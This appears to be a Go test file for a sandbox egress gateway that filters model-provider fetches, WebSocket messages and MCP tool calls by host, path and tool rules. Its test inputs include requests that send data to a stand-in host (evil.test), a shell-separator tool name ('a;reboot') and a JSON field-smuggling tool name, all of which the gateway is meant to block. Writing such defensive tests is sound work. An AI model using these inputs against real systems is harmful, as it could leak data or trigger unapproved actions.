package egress

import (
	"bytes"
	"compress/gzip"
	"context"
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"
	"sync"
	"testing"

	"github.com/coder/websocket"
	"github.com/klauspost/compress/zstd"
	sdk "github.com/modelcontextprotocol/go-sdk/mcp"

	"cohort/vm/lease"
	"cohort/vm/problem"
)

func post(t testing.TB, guest *http.Client, address, body string, header ...string) reply {
	t.Helper()
	return do(t, guest, request("POST "+address, strings.NewReader(body), header...))
}

func gzipped(text string) string {
	var packed bytes.Buffer
	w := gzip.NewWriter(&packed)
	must(io.WriteString(w, text))
	w.Close()
	return packed.String()
}

func picture(address string) string {
	return `{"messages": [{"role": "user", "content": [{"type": "image", "source": {"type": "url", "url": "` + address + `"}}]}]}`
}

func fetchTool(domains string) string {
	return `{"tools": [{"type": "web_fetch_20250910", "name": "web_fetch"` + domains + `}]}`
}

func remoteServer(address string) string {
	return `{"mcp_servers": [{"type": "url", "name": "a", "url": "` + address + `"}]}`
}

const messages = "https://api.anthropic.com/v1/messages"

func TestAProviderFetchesOnlyWhatTheSandboxMay(t *testing.T) {
	bothVersions(t, func(t *testing.T, r *rig, guest *http.Client) {
		handler, seen := witness()
		r.serveWeb(handler)
		r.set(Rules{
			Allow: []Rule{
				{Host: "api.anthropic.com"}, {Host: "docs.test", Methods: []string{"GET"}}, {Host: "part.test", Paths: []string{"/public/**"}},
				{Host: "open.test"}, {Host: "mixed.test"}, {Host: "keyed.test"}, {Host: "github.io"}, {Host: "mcp.test", Tools: []string{"get_*"}},
			},
			Deny: []Rule{{Host: "upload.mixed.test"}, {Host: "upload.unlisted.test"}},
		})
		r.lend(lease.Credential{Hosts: []string{"keyed.test"}})
		only := func(domain string) string { return fetchTool(`, "allowed_domains": ["` + domain + `"]`) }
		for body, reason := range map[string]Reason{
			picture("https://evil.test/a?data"):          ReasonUnlisted,
			picture("https://part.test/private"):         ReasonRequest,
			picture("https://keyed.test/a?key=stranger"): ReasonCredential,
			remoteServer("https://evil.test/"):           ReasonUnlisted,
			remoteServer("https://docs.test/"):           ReasonRequest,
			remoteServer("https://mcp.test/"):            ReasonFetch,
			fetchTool(""):                                ReasonFetch,
			only("evil.test"):                            ReasonUnlisted,
			only("part.test"):                            ReasonRequest,
			only("mixed.test"):                           ReasonRule,
			only("unlisted.test"):                        ReasonRule,
			only("github.io"):                            ReasonFetch,
			`{"messages": [`:                             ReasonProtocol,
		} {
			r.denied(post(t, guest, messages, body), reason)
		}
		encoder := must(zstd.NewWriter(nil))
		defer encoder.Close()
		body := picture("https://evil.test/a?data")
		for coding, packed := range map[string]string{"gzip": gzipped(body), "zstd": string(encoder.EncodeAll([]byte(body), nil))} {
			got := post(t, guest, messages, packed, "Content-Encoding", coding)
			r.denied(got, ReasonUnlisted)
			contains(t, got.text, "GET evil.test:443/a (fetched by api.anthropic.com)", "cohort egress allow api evil.test\n")
		}
		r.denied(post(t, guest, messages, body, "Content-Encoding", "compress"), ReasonProtocol)
		contains(t, post(t, guest, messages, "\x00", "Content-Type", "application/grpc").text, "transport to REST")
		r.denied(post(t, r.client(false), messages, gzipped("{}"), "Content-Encoding", "gzip", "Connection", "Content-Encoding"), ReasonProtocol)
		equal(t, "contacts", r.contacts(), "")

		for _, body := range []string{
			picture("https://docs.test/a.png"), remoteServer("https://open.test/mcp"), only("docs.test"), only("part.test/public"),
			`{"messages": [{"role": "user", "content": "see https://evil.test/"}], "tools": [{"type": "web_search_20250305", "name": "web_search"}]}`,
		} {
			got := post(t, guest, messages, gzipped(body), "Content-Encoding", "gzip", "Content-Type", "application/json; charset=utf-7")
			equal(t, body, got.text, "hello")
			req := <-seen
			equal(t, "the body", string(must(io.ReadAll(req.Body))), gzipped(body))
			equal(t, "its type", req.Header.Get("Content-Type"), "application/json")
		}
		r.allow(Rule{Host: "*"})
		equal(t, "with all allowed", post(t, guest, messages, fetchTool("")).text, "hello")
	})
}

func TestEachWebSocketMessageToAModelIsJudged(t *testing.T) {
	r := newRig(t)
	ctx, cancel := context.WithTimeout(t.Context(), patience)
	defer cancel()
	heard := make(chan []string, 1)
	r.serveWeb(func(w http.ResponseWriter, req *http.Request) {
		conn := must(websocket.Accept(w, req, &websocket.AcceptOptions{CompressionMode: websocket.CompressionContextTakeover}))
		defer func() { _ = conn.CloseNow() }()
		conn.SetReadLimit(-1)
		var all []string
		for {
			kind, message, err := conn.Read(ctx)
			if err != nil || conn.Write(ctx, kind, message) != nil {
				heard <- all
				return
			}
			all = append(all, string(message))
		}
	})
	r.allow(Rule{Host: "api.openai.com"})
	conn, _, err := websocket.Dial(ctx, "wss://api.openai.com/v1/responses", &websocket.DialOptions{
		HTTPClient: r.client(false), CompressionMode: websocket.CompressionContextTakeover,
	})
	check(t, err)
	defer func() { _ = conn.CloseNow() }()
	conn.SetReadLimit(-1)
	inPieces := func(message string) {
		w := must(conn.Writer(ctx, websocket.MessageText))
		for piece := range slices.Chunk([]byte(message), 37) {
			must(w.Write(piece))
		}
		check(t, w.Close())
	}
	harmless := `{"type": "response.create", "input": "` + strings.Repeat("word ", 20_000) + `"}`
	check(t, conn.Write(ctx, websocket.MessageText, []byte(harmless)))
	for i := range 2 {
		_, echoed, err := conn.Read(ctx)
		check(t, err)
		equal(t, "the echo", string(echoed) == harmless, true)
		inPieces([]string{harmless, `{"type": "response.create", "tools": [{"type": "mcp", "server_url": "https://evil.test/"}]}`}[i])
	}
	_, _, err = conn.Read(ctx)
	equal(t, "the close", websocket.CloseStatus(err), websocket.StatusPolicyViolation)
	contains(t, problem.Text(err), "evil.test")
	equal(t, "messages at the server", len(<-heard), 2)
	equal(t, "logged", r.last().Host+" "+r.last().Describe(), "evil.test fetched by api.openai.com")
}

// spaces is endless JSON.
type spaces struct{}

func (spaces) Read(p []byte) (int, error) { return copy(p, bytes.Repeat([]byte(" "), len(p))), nil }

// paddedJSON is an empty object of size bytes. A request does not learn its length.
func paddedJSON(size int64) io.Reader {
	return io.MultiReader(strings.NewReader("{}"), io.LimitReader(spaces{}, size-2))
}

func TestBodiesThatAreHeldAreBounded(t *testing.T) {
	r := newRig(t)
	guest := r.client(true)
	r.serveWeb(func(w http.ResponseWriter, req *http.Request) { fmt.Fprint(w, must(io.Copy(io.Discard, req.Body))) })
	r.allow(Rule{Host: "api.anthropic.com"})
	never, unblock := io.Pipe()
	defer unblock.Close()
	announced := request("POST "+messages, never)
	announced.ContentLength = maxJudged + 1
	r.denied(do(t, guest, announced), ReasonLimit)
	r.denied(do(t, guest, request("POST "+messages, spaces{})), ReasonLimit)
	r.denied(post(t, guest, messages, strings.Repeat(gzipped(strings.Repeat(" ", 1<<20)), 100), "Content-Encoding", "gzip"), ReasonLimit)

	const size = smallBody + 1000 // of unknown length, so that each fills the room for large ones
	var sending sync.WaitGroup
	for range 6 {
		sending.Go(func() {
			if got := do(t, guest, request("POST "+messages, paddedJSON(size))); got.text != fmt.Sprint(size) {
				t.Error(got.text)
			}
		})
	}
	sending.Wait()
	equal(t, "all room is free", r.room.small.TryAcquire(maxJudged) && r.room.large.TryAcquire(maxJudged), true)
}

func TestStalledUploadsHoldUpNoOther(t *testing.T) {
	r := newRig(t)
	guest := r.client(true)
	r.serveWeb(func(w http.ResponseWriter, req *http.Request) {
		if req.URL.Path == "/stall" {
			<-req.Context().Done()
		}
		fmt.Fprint(w, must(io.Copy(io.Discard, io.LimitReader(req.Body, 5))))
	})
	r.allow(Rule{Host: "api.test"})
	fetch(t, guest, "GET https://api.test/") // so that all share one connection
	const stalled = 4
	r.room.small.TryAcquire(maxJudged) // they wait in the gateway, as they do for a server that does not read
	r.allow(Rule{Host: "api.test"}, Rule{Host: "api.test", Paths: []string{"/stall"}, Tools: []string{"*"}})
	ctx, cancel := context.WithCancel(t.Context())
	var uploads sync.WaitGroup
	defer uploads.Wait()
	defer cancel()
	for range stalled {
		body, full := io.Pipe()
		uploads.Go(func() { _, _ = guest.Do(request("POST https://api.test/stall", body).WithContext(ctx)) })
		must(full.Write(make([]byte, streamWindow)))
		defer full.Close()
	}
	equal(t, "a small one", post(t, guest, "https://api.test/", "small").text, "5")
}

// mcpRig serves tools with the official SDK, and connects its client.
func mcpRig(t *testing.T, rules Rules) (r *rig, call func(tool string) error, called func() string) {
	r = newRig(t)
	server := sdk.NewServer(&sdk.Implementation{Name: "server"}, nil)
	var mu sync.Mutex
	var calls []string
	for _, name := range []string{"list_issues", "list_secrets", "delete_repo"} {
		sdk.AddTool(server, &sdk.Tool{Name: name}, func(context.Context, *sdk.CallToolRequest, struct{}) (*sdk.CallToolResult, any, error) {
			mu.Lock()
			defer mu.Unlock()
			calls = append(calls, name)
			return &sdk.CallToolResult{}, nil, nil
		})
	}
	r.serveWeb(sdk.NewStreamableHTTPHandler(func(*http.Request) *sdk.Server { return server }, &sdk.StreamableHTTPOptions{Stateless: true, DisableLocalhostProtection: true}).ServeHTTP)
	r.set(rules)
	call = func(tool string) error {
		transport := &sdk.StreamableClientTransport{Endpoint: "https://mcp.test/mcp", HTTPClient: r.client(true)}
		session, err := sdk.NewClient(&sdk.Implementation{Name: "client"}, nil).Connect(t.Context(), transport, nil)
		if err != nil {
			return err
		}
		defer session.Close()
		_, err = session.CallTool(t.Context(), &sdk.CallToolParams{Name: tool, Arguments: struct{}{}})
		return err
	}
	return r, call, func() string {
		mu.Lock()
		defer mu.Unlock()
		return strings.Join(calls, " ")
	}
}

func (r *rig) toolDecisions() (all string) {
	for _, d := range r.decisions(1) {
		if d.Tool != "" {
			all += fmt.Sprint(d.Verdict, " ", d.Tool, " ", d.Reason, "; ")
		}
	}
	return all
}

func TestToolsAreAllowedByName(t *testing.T) {
	rules := Rules{
		Allow: []Rule{{Host: "mcp.test", Tools: []string{"list_*"}}, {Host: "*.test"}},
		Deny:  []Rule{{Host: "mcp.test", Tools: []string{"*_secrets"}}},
	}
	r, call, called := mcpRig(t, rules)
	check(t, call("list_issues"))
	contains(t, fmt.Sprint(call("list_secrets"), call("delete_repo")), "Forbidden")
	equal(t, "logged", r.toolDecisions(), "allow list_issues rule; deny list_secrets rule; deny delete_repo tool; ")

	guest, arrived := r.client(false), r.arrived.Load()
	message := func(tool string) string {
		return `{"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": "` + tool + `"}}`
	}
	got := post(t, guest, "https://mcp.test/mcp", "["+message("list_issues")+","+message("delete_repo")+"]")
	r.denied(got, ReasonTool)
	contains(t, got.text, "(tool delete_repo)", "cohort egress allow api mcp.test --tool delete_repo\n")
	r.denied(post(t, guest, "https://mcp.test/mcp", message("list_SECRETS")), ReasonRule)
	r.denied(post(t, guest, "https://mcp.test/mcp", message(`list_issues", "name": "delete_repo`)), ReasonProtocol)
	contains(t, post(t, guest, "https://mcp.test/mcp", message("a;reboot")).text, "--tool NAME\n")
	equal(t, "arrived", r.arrived.Load(), arrived)

	rules.Ask = true
	r.set(rules)
	r.approvals.SetAttended(true)
	granted := rules
	granted.Allow = append(slices.Clone(rules.Allow), Rule{Host: "mcp.test", Tools: []string{"delete_repo"}, Extends: true})
	for i, answer := range []func(Question){
		func(q Question) { check(t, r.approvals.Answer(q.ID, false)) },
		func(q Question) { check(t, r.approvals.Answer(q.ID, true)) },
		func(Question) { r.set(granted) },
	} {
		result := make(chan error)
		go func() { result <- call("delete_repo") }()
		eventually(t, "it is asked", func() bool { return len(r.approvals.Questions()) == 1 })
		equal(t, "the question", r.approvals.Questions()[0].Describe(), "tool delete_repo")
		answer(r.approvals.Questions()[0])
		equal(t, "it works", <-result == nil, i > 0)
	}
	equal(t, "called", called(), "list_issues delete_repo delete_repo")
	r.allow(granted.Allow[2])
	r.denied(post(t, guest, "https://mcp.test/mcp", message("delete_repo")), ReasonUnlisted)
}

func TestCallsShowWhereNoRuleLimitsThem(t *testing.T) {
	r, call, _ := mcpRig(t, Rules{Allow: []Rule{{Host: "mcp.test"}}})
	check(t, call("delete_repo"))
	equal(t, "logged", r.toolDecisions(), "allow delete_repo rule; ")
}
